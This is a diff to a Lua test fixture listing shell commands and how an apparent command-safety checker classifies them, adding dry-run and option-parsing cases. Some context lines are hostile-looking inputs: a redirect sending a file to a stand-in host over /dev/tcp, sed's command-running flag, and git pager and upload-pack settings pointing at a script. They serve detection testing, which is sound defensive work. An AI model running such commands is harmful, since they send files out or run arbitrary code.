@@ -124,6 +124,10 @@ local BOTH_LEVELS = [=[
   cat a.txt >/dev/tcp/example.invalid/80 => `send`
   npm view left-pad => `registry:npm`
   git push => `send`
+  git push -n => `dry-run:git`
+  rsync -h -n a.txt host: => `dry-run:rsync`
+  ssh -N host => `dry-run:ssh`
+  command -v go && bash -n cleanup.sh && node -v
   ssh host ls => host
   sed 's/a/b/e' a.txt => run
   sed -n 'w ../out' a.txt => out`
@@ -136,6 +140,10 @@ local BOTH_LEVELS = [=[
   x='$(id)'; echo "${x@P}" => @P
   x=$(cat a.txt); echo $((x)) => x
   cd odd && sed p * => taken for an option
+  cd odd && env -C ../src sed p * => matched in one folder
+  rg main src --ignore .env => `--ignore`
+  ag -r main ../outside => outside the project
+  xxd a.txt -- => follows an operand
   git -c core.pager=./cleanup.sh log => `core.pager`
   git ls-remote --upload-pack=./cleanup.sh . => `
 ]=]
